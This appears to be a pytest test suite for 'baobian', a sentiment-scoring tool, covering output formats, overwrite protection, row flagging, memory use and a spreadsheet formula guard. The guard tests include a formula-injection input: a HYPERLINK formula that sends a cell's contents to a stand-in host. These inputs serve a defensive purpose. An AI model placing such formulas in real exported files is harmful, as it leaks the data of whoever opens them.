import csv
import errno
import gzip
import json
import tracemalloc
from collections import Counter

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from openpyxl import load_workbook

from baobian import BaobianError, score, scoring
from baobian.reviews import open_reviews
from baobian.scoring import VERDICT_COLUMNS, Columns, ScoreCounts, score_rows

CLEAN = 'id,text\n0100000000000000003,很好\n2,"bad,\nsadly"\n'
SCORED = [
    ["id", "text", *VERDICT_COLUMNS],
    ["0100000000000000003", "很好", "positive", "0.8", "0.7", ""],
    ["2", "bad,\nsadly", "negative", "0.8", "-0.7", ""],
]


@pytest.mark.parametrize(("name", "delimiter"), [("out.csv", ","), ("new/OUT.TSV", "\t")])
def test_the_table_comes_back_with_verdicts_and_a_mark_for_excel(run, save, read_csv, tmp_path, name, delimiter):
    assert run("score", save(CLEAN), "-o", tmp_path / name) == ""
    assert read_csv(tmp_path / name, delimiter) == SCORED
    assert (tmp_path / name).read_bytes().startswith(b"\xef\xbb\xbf")


def test_json_keeps_its_types_and_gains_no_keys_but_ours(run, save, tmp_path):
    records = [{"id": 10**20, "text": "good \ud83d", "tags": ["a"]}, {"text": None}]
    run("score", save(json.dumps(records), "a.json"), "-o", tmp_path / "out.jsonl.gz")
    lines = gzip.decompress((tmp_path / "out.jsonl.gz").read_bytes()).splitlines()
    verdicts = ("positive", 0.8, 0.7, ""), (None, None, None, "empty")
    expected = [r | dict(zip(VERDICT_COLUMNS, v, strict=True)) for r, v in zip(records, verdicts, strict=True)]
    assert list(map(json.loads, lines)) == expected


def test_columns_with_the_same_name_or_none_all_reach_json(run, save, tmp_path):
    run("score", save("text,note,note,\ngood,1,2,3\n"), "-o", tmp_path / "out.jsonl")
    record = json.loads((tmp_path / "out.jsonl").read_text())
    assert list(record.items())[:4] == [("text", "good"), ("note", "1"), ("note_2", "2"), ("column_4", "3")]


def test_odd_rows_are_flagged_and_the_last_line_counts_them(run, save, read_csv, tmp_path, caplog):
    rows = ["1,", "2,系统默认评论", f"3,{'x' * 200_000}", "", "4,maybe,so", "id,text", "5,good"]
    run("score", save("\n".join(["id,text", *rows])), "-o", tmp_path / "out.csv")
    written = read_csv(tmp_path / "out.csv")[1:]
    flags = [row[-1] if row else None for row in written]
    assert flags == ["empty", "placeholder", "too_long", None, "uncertain,damaged", "damaged", ""]
    assert written[4][:3] == ["4", "maybe,so", "neutral"]
    assert caplog.messages[-1].endswith(
        "Scored 2 of 6 rows: 0 negative, 1 neutral, 1 positive. "
        "Flagged: 2 damaged, 1 empty, 1 placeholder, 1 too_long, 1 uncertain."
    )


def test_the_guard_disarms_formulas_and_spares_numbers(run, save, read_csv, tmp_path):
    path = save("text,@a,b,c\n=_= bad,+1+1,-3.5, =2\n")
    run("score", path, "-o", tmp_path / "plain.csv", "--no-guard-formulas")
    run("score", path, "-o", tmp_path / "guarded.csv")
    assert read_csv(tmp_path / "plain.csv")[1][:4] == ["=_= bad", "+1+1", "-3.5", " =2"]
    header, row = read_csv(tmp_path / "guarded.csv")
    assert (header[1], row) == ("'@a", ["'=_= bad", "'+1+1", "-3.5", "' =2", "negative", "0.8", "-0.7", ""])


def test_taken_names_ask_for_a_prefix(run, save, read_csv, tmp_path):
    path = save("text,sentiment\ngood,pos\n")
    with pytest.raises(BaobianError, match="prefix='new_'"):
        run("score", path, "-o", tmp_path / "out.csv")
    run("score", path, "-o", tmp_path / "out.csv", "--prefix", "new_")
    assert read_csv(tmp_path / "out.csv")[0][1:4] == ["sentiment", "new_sentiment", "new_sentiment_confidence"]


def test_further_columns_are_filled_for_scored_rows(analyzer, save):
    lengths = Columns({"length": float}, lambda texts: [[len(text)] for text in texts])
    reviews = open_reviews(save("id,text\n1,good\n2,\n3,good\n"))
    rows = score_rows(reviews, analyzer, [lengths], ScoreCounts(Counter()), None)
    assert [added[-1] for _, added in rows] == [4, None, 4]


def test_a_file_is_replaced_only_by_force_even_the_input(run, save, read_csv):
    path = save(CLEAN)
    with pytest.raises(BaobianError, match="force=True"):
        run("score", path, "-o", path)
    assert path.read_bytes() == CLEAN.encode()
    run("score", path, "-o", path, "--force")
    assert read_csv(path) == SCORED


@pytest.mark.parametrize(
    ("content", "name"),
    [
        (b"Reviews of March,\n\nid,text\n1,good\n2,bad\n", "title.csv"),
        ("id,text\n1,很好\n2,bad".encode() + b"\xff\n", "bytes.csv"),
        (b'{"total": 1, "reviews": [{"text": "good"}]}', "wrapped.jsonl"),
        (b'{"id": 1, "text": "good"}\n{"id": 2, "text": "bad"}\n', "misnamed.csv"),
    ],
)
def test_an_input_is_not_replaced_with_less_than_it_held(run, save, content, name):
    path = save(content, name)
    with pytest.raises(BaobianError, match="also an input"):
        run("score", path, "-o", path, "--force", "--encoding", "utf-8")
    assert path.read_bytes() == content


def test_a_workbook_replaces_itself_only_as_a_workbook(run, save_book):
    path = save_book(data=[["text"], ["good"]], notes=[["Keep me"]])
    run("score", path, "-o", path, "--force")
    assert load_workbook(path).sheetnames == ["data", "notes"]
    path = path.rename(path.with_suffix(".csv"))
    with pytest.raises(BaobianError, match="also an input"):
        run("score", path, "-o", path, "--force", "--prefix", "new_")


def test_wrong_rows_never_replace_their_table(run, save):
    path = save("text,label\nso good,positive\ntoo bad,negative\n")
    with pytest.raises(BaobianError, match="also an input"):
        run("evaluate", path, "--errors", path, "--force")


def test_guarded_output_is_read_as_its_original(run, save, read_csv, tmp_path):
    texts = ['=HYPERLINK("http://example.invalid/?"&A2,"click")', "=1+1", "=_= 无语", "-_- bad", "+1 great", "@a", "\t"]
    path = save("order_id,text\n" + "".join('007,"{}"\n'.format(text.replace('"', '""')) for text in texts))
    run("score", path, "-o", tmp_path / "out.csv")
    assert [row[1] for row in read_csv(tmp_path / "out.csv")[1:]] == [f"'{text}" for text in texts]
    assert [review.text for review in open_reviews(tmp_path / "out.csv")] == texts


def test_an_unknown_format_is_refused(run, save, tmp_path):
    with pytest.raises(BaobianError, match=r"End it in \.csv"):
        run("score", save(CLEAN), "-o", tmp_path / "out.xls")


@pytest.mark.parametrize("name", ["out.csv", "out.xlsx"])
@pytest.mark.parametrize(
    ("fault", "raised"), [(OSError(errno.ENOSPC, "No space"), BaobianError), (KeyboardInterrupt(), KeyboardInterrupt)]
)
def test_a_run_that_stops_leaves_the_old_file_and_nothing_else(analyzer, save, tmp_path, name, fault, raised):
    def stop(done, total):
        if done:
            raise fault

    path, old = save(CLEAN), save("old", name)
    with pytest.raises(raised):
        score(path, old, model=analyzer, force=True, progress=stop)
    assert old.read_text() == "old"
    assert set(tmp_path.iterdir()) == {path, old}


@pytest.mark.slow
def test_memory_does_not_grow_with_the_rows(analyzer, save, tmp_path, monkeypatch):
    monkeypatch.setattr(scoring, "_BATCH_ROWS", 100)

    def peak(rows):
        path = save("id,text\n" + "".join(f"{n},good number {n}\n" for n in range(rows)))
        tracemalloc.start()
        try:
            assert score(path, tmp_path / "out.csv", model=analyzer, force=True).rows == rows
            return tracemalloc.get_traced_memory()[1]
        finally:
            tracemalloc.stop()

    peak(10)  # the first run also loads what libraries keep
    assert peak(12_000) < 1.5 * peak(2_000)


@settings(derandomize=True, deadline=None)
@given(st.lists(st.tuples(*[st.text("0a好é😀 =,;|\t\"'\\\r\n")] * 3), min_size=1))
def test_every_cell_comes_back_unchanged(analyzer, read_csv, tmp_path_factory, rows):
    path = tmp_path_factory.getbasetemp() / "cells.csv"
    with path.open("w", encoding="utf-8", newline="") as file:
        csv.writer(file).writerows([("id", "text", "note"), *((a, f"x{b}", c) for a, b, c in rows)])
    before = read_csv(path)
    score(path, path, model=analyzer, force=True, guard_formulas=False)
    assert [row[:-4] for row in read_csv(path)] == before
